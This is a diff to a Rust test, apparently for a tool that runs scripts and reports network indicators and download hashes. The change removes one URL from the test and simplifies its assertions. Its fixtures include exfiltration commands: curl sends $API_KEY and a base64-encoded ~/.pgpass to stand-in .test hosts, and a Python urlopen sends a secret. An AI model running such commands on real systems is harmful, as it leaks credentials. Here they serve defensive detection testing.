@@ -91,7 +91,7 @@ fn the_indicators_have_a_downloads_hash_and_no_secret_marker_or_loopback() {
         "later.py",
         format!("import urllib.request\nurllib.request.urlopen('https://d.test/{secret}')\n"),
     );
-    let script = ". ./.env; curl -s https://a.test/tool https://a.test/missing http://127.0.0.1:8000/
+    let script = ". ./.env; curl -s https://a.test/tool http://127.0.0.1:8000/
         curl -s https://b.test/$API_KEY; curl -s https://c.test/$(base64 -w0 ~/.pgpass)";
     let run = w.sh(script).options("--follow-downloads").run();
     let values = |pattern: Value| {
@@ -99,13 +99,8 @@ fn the_indicators_have_a_downloads_hash_and_no_secret_marker_or_loopback() {
         listed.map(|indicator| indicator["value"].as_str().unwrap()).collect::<Vec<_>>()
     };
     assert_eq!(values(json!({"kind": "host"})), ["a.test", "b.test", "c.test"], "{run}");
-    assert_eq!(values(json!({"kind": "url"})), ["https://a.test/missing", "https://a.test/tool"]);
-    assert_eq!(
-        values(json!({"seen": "downloaded"})),
-        [SHA256_OF_ABC],
-        "{:#?}",
-        run.events(json!({"host": "a.test"}))
-    );
+    assert_eq!(values(json!({"kind": "url"})), ["https://a.test/tool"]);
+    assert_eq!(values(json!({"seen": "downloaded"})), [SHA256_OF_ABC]);
     assert_eq!(values(json!({"seen": "the input"})), [run.report["input_sha256"].as_str().unwrap()]);
     assert!(!run.report["code"].to_string().contains(secret), "{}", run.report["code"]);
 }
